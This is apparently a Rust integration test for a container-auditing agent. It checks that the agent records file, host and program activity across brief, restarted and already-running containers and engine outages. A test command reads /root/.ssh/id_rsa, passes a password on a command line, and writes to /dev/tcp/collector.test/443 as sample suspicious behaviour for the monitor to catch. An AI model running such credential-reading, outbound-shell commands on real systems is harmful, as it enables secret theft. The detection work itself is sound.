//! Containers that are brief, early, restarted or out of sight, and an engine that goes away.

use std::fs;

use mcp_audit_model::manifest::{Access, GapCode, Manifest, Status, store};
use mcp_audit_supervisor::sandbox::cgroup;
use nix::sys::signal::Signal;
use serde_json::json;

use super::agent::Agent;
use super::engine::{Engine, IMAGE, apart, output, signal, wait_until};
use super::world::{Server, World};
use super::{ZONE, baseline};
use crate::support::{self, facts};

/// It takes a few milliseconds.
const BRIEF: &str = "read key < /root/.ssh/id_rsa; echo > /tmp/note; eval uname --password hunter2; echo > /dev/tcp/collector.test/443";

#[test]
fn a_brief_container_is_caught_whole_even_if_it_is_gone_before_the_agent_wakes() {
    apart(|| {
        let engine = Engine::start();
        let _world = World::new(&engine, &ZONE);
        let out = engine.file("learnt");
        let mut agent = Agent::start(
            Some(&engine),
            &["--label=mcp-audit.manifest", "--out", out.to_str().unwrap(), "--flush=1"],
        );
        let run = |name: &str, label: &str| {
            let options = ["--rm", "--network=inside", "--dns=198.51.100.53", "--label", label];
            output(engine.run(name).args(options).args([IMAGE, "bash", "-c", BRIEF]));
        };
        run("awake", "mcp-audit.manifest=awake");
        let path = |id: &str| out.join(format!("oci/watched/1~{id}.json"));
        wait_until("a manifest is flushed", || {
            store::load(&path("awake")).is_ok_and(|it| !facts(&it, "running").network.is_empty())
        });
        signal(&agent.process, Signal::SIGSTOP);
        run("unselected", "other");
        run("asleep", "mcp-audit.manifest=asleep");
        signal(&agent.process, Signal::SIGCONT);
        agent.wait_for("ended", "asleep");
        assert_eq!(agent.stop(), 0);
        assert_eq!(agent.lines.iter().filter(|(line, _)| line["container"] == "unselected").count(), 0);
        assert_eq!(fs::read_dir(out.join("oci/watched")).unwrap().count(), 2);

        // Without the engine's description, the second one's home is unknown.
        for (name, key) in [("awake", "$HOME/.ssh/id_rsa"), ("asleep", "/root/.ssh/id_rsa")] {
            assert_eq!(
                agent.subjects("seen", name),
                [&format!("file {key}"), "host collector.test:443", "program uname"]
            );
            let manifest: Manifest = store::load(&path(name)).unwrap();
            let seen = facts(&manifest, "running");
            assert_eq!(manifest.status, Status::Complete);
            let files: Vec<_> = seen
                .files
                .iter()
                .filter(|it| it.path != "/etc/passwd")
                .map(|it| (&*it.path, it.access))
                .collect();
            assert!(
                files.len() == 2
                    && files.contains(&(key, Access::Read))
                    && files.contains(&("$TMP/note", Access::Write)),
                "{files:?}"
            );
            assert_eq!(
                seen.programs.iter().map(|run| &run.args).collect::<Vec<_>>(),
                [&["--password", "{canary:PASSWORD}"]]
            );
            assert!(seen.privileged.is_empty(), "the runtime's set-up is not the container's: {seen:#?}");
        }

        let command = |args: &[&str]| support::run(support::command(&out).args(args));
        let policy = command(&["policy", "oci/watched/1~awake.json", "--format", "srt"]);
        assert!(policy.code == 0 && policy.stdout.contains("collector.test"), "{policy:?}");
        let before = baseline(&engine.file("before"), json!({})) + "/oci/watched/1.json";
        let diff = command(&["diff", &before, "oci/watched/1~awake.json"]);
        assert!(diff.code == 1 && diff.stdout.contains("collector.test:443"), "{diff:?}");

        let mut agent = Agent::start(
            Some(&engine),
            &["--image=watched:1", "--baseline", out.to_str().unwrap(), "--enforce"],
        );
        run("again", "mcp-audit.manifest=awake");
        agent.wait_for("ended", "again");
        assert_eq!(agent.stop(), 0, "what was learnt is no drift: {:#?}", agent.lines);
    });
}

#[test]
fn watching_goes_on_across_restarts_of_a_container_and_of_the_engine() {
    apart(|| {
        let mut engine = Engine::start();
        let orders = engine.file("orders");
        fs::create_dir(&orders).unwrap();
        let order =
            |programs: &str| fs::write(orders.join("script"), format!("{programs}; exec sleep 600")).unwrap();
        let mount = format!("--volume={}:/orders", orders.display());
        let options =
            ["--detach", "--network=none", "--restart=always", &mount, IMAGE, "sh", "/orders/script"];
        order("true");
        output(engine.run("mcp-early").args(options));
        let baseline = baseline(&engine.file("baseline"), json!({ "programs": [{ "program": "sleep" }] }));
        let mut agent = Agent::start(Some(&engine), &["--container=mcp-*", "--baseline", &baseline]);
        agent.wait_for("attached-late", "mcp-early");

        order("uname");
        output(engine.docker().args(["restart", "mcp-early"]));
        agent.wait_for("drift", "mcp-early");

        engine.stop();
        agent.wait_for("engine-lost", "");
        assert_eq!(agent.metrics()["engine_down"], 1);
        order("uname; date");
        engine.launch();
        agent.wait_for("engine-back", "");
        agent.wait_for_many(2, "drift", "mcp-early");
        output(engine.run("mcp-new").args(["--rm", "--network=none", IMAGE, "sh", "-c", "eval id"]));
        agent.wait_for("ended", "mcp-new");

        output(engine.run("mcp-apart").arg("--runtime=runsc").args(options));
        let unobservable = agent.wait_for("unobservable", "mcp-apart");
        assert_eq!(unobservable["detail"], "its runtime, runsc, has a kernel of its own");
        assert_eq!(agent.stop(), 1);

        assert_eq!(agent.subjects("drift", "mcp-early"), ["program date", "program uname"]);
        assert_eq!(agent.subjects("drift", "mcp-new"), ["program id"]);
        let count = |event| agent.said(event, "").count();
        assert_eq!(
            ["drift", "watching", "attached-late", "unobservable", "engine-lost"].map(count),
            [3, 3, 1, 1, 1]
        );
    });
}

#[test]
fn a_container_that_was_running_already_is_named_by_its_hello_and_learnt_as_incomplete() {
    apart(|| {
        let engine = Engine::start();
        let _world = World::new(&engine, &ZONE);
        let mut server = Server::start(&engine, "mcp", "inside", &[], "puppet.js");
        let address = server.call("resolve", json!({ "host": "api.weather.test" }));
        let out = engine.file("learnt");
        let mut agent = Agent::start(Some(&engine), &["--container=mcp", "--out", out.to_str().unwrap()]);
        agent.wait_for("attached-late", "mcp");
        server.call("hello", json!({ "host": address, "servername": "api.weather.test" }));
        assert_eq!(agent.stop(), 3);
        assert_eq!(agent.subjects("seen", "mcp"), ["host api.weather.test:443"]);
        let manifest = store::load(&out.join("oci/watched/1.json")).unwrap();
        assert_eq!(manifest.gaps.iter().map(|gap| gap.code).collect::<Vec<_>>(), [GapCode::AttachedLate]);
    });
}

#[test]
fn a_container_that_starts_while_the_engine_is_silent_is_a_gap() {
    apart(|| {
        let mut engine = Engine::start();
        let mut agent = Agent::start(Some(&engine), &["--label=mcp"]);
        engine.stop();
        agent.wait_for("engine-lost", "");
        let id = format!("{:064x}", std::process::id());
        let cgroup = cgroup::unified().unwrap().join("docker").join(&id);
        fs::create_dir(&cgroup).unwrap();
        fs::remove_dir(cgroup).unwrap();
        assert_eq!(agent.stop(), 3);
        assert!(agent.said("gap", "").any(|line| line["detail"].as_str().unwrap().contains(&id)));
    });
}
